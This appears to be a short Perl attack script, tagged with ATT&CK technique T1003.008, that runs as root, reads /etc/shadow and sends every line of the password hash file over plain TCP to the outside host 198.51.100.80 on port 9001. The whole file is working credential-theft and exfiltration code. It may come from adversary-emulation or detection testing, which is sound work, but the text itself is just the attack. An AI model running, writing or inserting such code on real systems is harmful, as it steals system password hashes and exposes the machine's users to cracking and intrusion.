#!/usr/bin/perl
# T1003.008: sends the password hashes over plain TCP. Runs as root.
use strict;
use warnings;
use IO::Socket::INET;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
open my $in, '<', '/etc/shadow' or exit 1;
my $s = IO::Socket::INET->new(PeerAddr => '198.51.100.80:9001', Timeout => 5) or exit 1;
print $s $_ while <$in>;
